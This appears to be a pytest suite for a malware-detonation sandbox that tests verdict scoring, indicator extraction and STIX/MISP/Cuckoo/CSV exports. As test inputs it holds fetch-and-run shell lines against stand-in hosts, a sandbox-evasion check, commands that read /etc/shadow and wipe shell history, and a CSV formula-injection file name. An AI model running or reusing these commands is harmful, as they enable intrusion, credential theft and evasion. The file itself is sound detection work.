"""Verdicts, indicators and exports."""
import csv
import io
import json
import re
import shutil
import uuid
import zipfile

import pytest

pytestmark = pytest.mark.any_engine


def resolve(report, pointer):
    for key in pointer.split("/")[1:]:
        report = report[int(key) if isinstance(report, list) else key]
    return report


def test_the_verdict_shows_its_sum(miner_run):
    report, verdict = miner_run.report, miner_run.report["verdict"]
    assert (verdict["label"], verdict["score"]) == ("malicious", 10)
    assert [(resolve(report, part["ref"])["name"], part["points"]) for part in verdict["contributions"]] == [
        ("mining_protocol", 10)]
    assert "It downloaded and ran http://cdn.badhost.test/bins/x86_64." in verdict["summary"]
    assert report["persistence"] == [{"kind": "systemd", "path": "/etc/systemd/system/x11.service", "fired": True}]
    [chain] = [signature for signature in report["signatures"] if signature["name"] == "download_chmod_run"]
    assert [resolve(report, step["ref"]).get("path") or resolve(report, step["ref"])["exe"]
            for step in chain["evidence"]] == ["/var/tmp/.x11/kworker"] * 3
    assert "hxxp://cdn[.]badhost[.]test/bins" in miner_run.summary and "http://" not in miner_run.summary


def test_each_further_tactic_adds_a_point_short_of_malicious(appliance):
    run = appliance.shell("echo >/etc/init.d/a; echo >/etc/rc.local; cat /etc/shadow; : >/root/.bash_history")
    assert [part["points"] for part in run.report["verdict"]["contributions"]] == [5, 1]
    assert (run.verdict, run.report["verdict"]["score"]) == ("suspicious", 6)


@pytest.mark.parametrize("body, net, words", [
    ('eval "$(curl -s http://a.test/next.sh)"', "simulated", "ran our stand-in for http://a.test/next.sh"),
    ("curl -s http://a.test/kit.tgz | tar xz; ./kit/run", "simulated", "lacked what it meant to run"),
    ("curl -sm 2 -o x http://192.0.2.1/x && chmod +x x && ./x", "air-gapped", "Re-run with --net simulated"),
    ('case $(cat /sys/class/dmi/id/sys_vendor) in Open*) exit;; esac; touch late', "simulated",
     "checked for a sandbox"),
    ("curl -sm 2 http://192.0.2.1/", "air-gapped", None),
    ("cat /sys/class/dmi/id/sys_vendor >/dev/null; touch late", "simulated", None)])
def test_a_first_stage_is_not_clean(appliance, body, net, words):
    run = appliance.shell(body, "--net", net)
    assert run.verdict == ("inconclusive" if words else "clean")
    assert not words or words in run.report["verdict"]["caveats"][0]


def test_members_that_did_not_run_are_scanned(appliance):
    with zipfile.ZipFile(appliance.scratch / "kit.zip", "w", zipfile.ZIP_DEFLATED) as kit:
        kit.writestr("run.sh", "#!/bin/sh\n")
        kit.writestr("pool.json", '{"url": "stratum+tcp://pool.test:3333"}' + " " * 200)
    run = appliance.detonate(appliance.scratch / "kit.zip")
    assert [(m["rule"], m["target"]) for m in run.report["yara"]] == [("Mining_Pool_Address", "pool.json")]


def indicators(run):
    return {(row["type"], row["value"]): (row["role"], row["actionable"]) for row in run.report["iocs"]}


def test_indicators_leave_out_noise_and_what_was_made_up(miner_run):
    assert indicators(miner_run) == {
        ("sha256", miner_run.report["sample"]["sha256"]): ("sample", True),
        ("url", "http://checkip.test/"): ("requested", True),
        ("domain", "checkip.test"): ("contacted", True),
        ("url", "http://cdn.badhost.test/bins/x86_64"): ("download", True),
        ("domain", "cdn.badhost.test"): ("contacted", True),
        ("url", "https://gate.badhost.test/hello"): ("upload", True),
        ("domain", "gate.badhost.test"): ("contacted", True),
        ("ipv4", "192.0.2.77"): ("contacted", True),
        ("path", "/var/tmp/.x11/kworker"): ("dropped", True),
        ("path", "/etc/systemd/system/x11.service"): ("persistence", True)}
    for row in miner_run.report["iocs"]:
        assert resolve(miner_run.report, row["evidence"][0]["ref"])


@pytest.fixture
def vetted(appliance, miner_run):
    """The miner's run, with two sites listed as well known."""
    appliance.environment["DETONATOR_HOME"] = str(appliance.scratch)
    appliance.file("well-known.txt", "\ufeffCheckIP.test  # ours\r\n*.cdn.badhost[.]test shared\r\n")
    return appliance.analyse(shutil.copytree(miner_run.folder, appliance.scratch / "copy"))


def test_well_known_sites_are_not_actionable(appliance, vetted):
    assert {value for (_, value), (_, actionable) in indicators(vetted).items() if not actionable} == {
        "checkip.test", "http://checkip.test/", "cdn.badhost.test"}
    appliance.file("well-known.txt", "a.test\nb.test c.test\n")
    result = appliance.call("analyse", vetted.folder)
    assert result.returncode == 0 and "well-known.txt, line 2" in result.stderr


def export(appliance, run, name):
    result = appliance.call("export", run.folder, "--format", name)
    assert result.returncode == 0, result.stderr
    assert "198.18." not in result.stdout and "198.19." not in result.stdout
    return result.stdout


def test_stix(appliance, vetted):
    objects = json.loads(export(appliance, vetted, "stix"))["objects"]
    patterns = {item["pattern"] for item in objects if item["type"] == "indicator"}
    assert {"[domain-name:value = 'gate.badhost.test']", "[ipv4-addr:value = '192.0.2.77']",
            "[file:name = 'x11.service' AND file:parent_directory_ref.path = '/etc/systemd/system']"} <= patterns
    assert len(patterns) == 7 and "checkip" not in "".join(patterns)
    identity = json.dumps({"hashes": {"MD5": vetted.report["sample"]["md5"]}, "name": "miner-dropper.sh"},
                          separators=(",", ":"))
    assert objects[0]["id"] == f"file--{uuid.uuid5(uuid.UUID('00abedb4-aa42-466c-9c01-fed23315a9b7'), identity)}"
    assert (objects[1]["result"], objects[1]["sample_ref"]) == ("malicious", objects[0]["id"])
    assert sorted(objects[-1]["object_refs"]) == sorted({item["id"] for item in objects[:-1]})


def test_misp_and_cuckoo(appliance, vetted):
    event = json.loads(export(appliance, vetted, "MISP"))["Event"]
    flags = {(item["type"], item["value"]): item["to_ids"] for item in event["Attribute"]}
    assert (flags["domain", "checkip.test"], flags["ip-dst", "192.0.2.77"]) == (False, True)
    cuckoo = json.loads(export(appliance, vetted, "cuckoo"))
    assert (cuckoo["info"]["score"], cuckoo["target"]["file"]["name"]) == (10, "miner-dropper.sh")
    assert cuckoo["network"]["hosts"] == ["192.0.2.77"] and cuckoo["signatures"][0]["severity"] == 3
    assert "/etc/systemd/system/x11.service" in cuckoo["behavior"]["summary"]["file_created"]


def test_csv_has_no_formulas_or_escapes(appliance):
    name = '=cmd|"x",\x1b[2J\'.sh'
    run = appliance.detonate(appliance.script("echo >\"/etc/init.d/a'\\\\b\"; printf '\\033]0;x\\a'", name=name))
    rows = list(csv.DictReader(io.StringIO(export(appliance, run, "csv"))))
    assert [row["sample"] for row in rows] == ['\'=cmd|"x",\\x1b[2J\'.sh'] * 2
    assert rows[1]["value"] == "/etc/init.d/a'\\b" and not re.search("[\x1b\x07]", run.summary)
    assert "[file:name = 'a\\\\'\\\\\\\\b' AND" in export(appliance, run, "stix")


def test_a_damaged_report_is_refused(appliance):
    appliance.file("report.json", '{"schema_version": 1')
    for folder, words in (".", "report.json is damaged"), ("absent", "absent is not a run with a report"):
        result = appliance.call("export", folder, "--format", "csv")
        assert result.returncode == 2 and words in result.stderr
